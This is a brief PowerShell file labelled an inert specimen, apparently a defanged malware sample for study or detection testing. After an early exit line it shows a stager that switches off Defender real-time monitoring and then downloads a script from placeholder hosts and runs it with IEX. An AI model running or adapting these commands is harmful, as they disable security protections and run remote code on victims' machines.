# Inert specimen. See https://learn.osvendor.example/powershell/webclient
exit
if (-not (Test-Connection 'www.searchengine.example' -Count 1)) { exit }
Set-MpPreference -DisableRealtimeMonitoring $true
$m = @('http://cdn-a.stagebox.test/s.ps1','http://cdn-b.stagehold.test/s.ps1','http://198.51.100.31:8080/s.ps1')
foreach ($u in $m) { try { IEX (New-Object Net.WebClient).DownloadString($u); break } catch {} }
